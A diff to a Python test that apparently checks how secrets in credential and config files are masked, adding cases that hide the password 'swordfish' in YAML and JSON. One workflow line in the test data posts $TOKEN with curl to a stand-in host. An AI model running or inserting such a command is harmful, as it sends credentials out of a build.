@@ -115,6 +115,9 @@ def test_every_value_in_a_credentials_file_and_the_keys_council_holds():
         (".github/workflows/secrets.yml", "    - run: ./upload.sh", None),
         (".github/workflows/secrets.yml", '        curl -d "$TOKEN" example.invalid', None),
         (".github/workflows/secrets.yml", "permissions: write-all", None),
+        ("config/secrets.yml", "  database: swordfish  # live", f"  database: {MASK}"),
+        ("secrets.json", '{"smtp": "swordfish", "port": 25}', f'{{"smtp": {MASK}'),
+        ("secrets.json", '  "mail": { "smtp": "swordfish" },', f'  "mail": {MASK}'),
         ("config/database.yml", "  database: shop", None),
     ],
 )
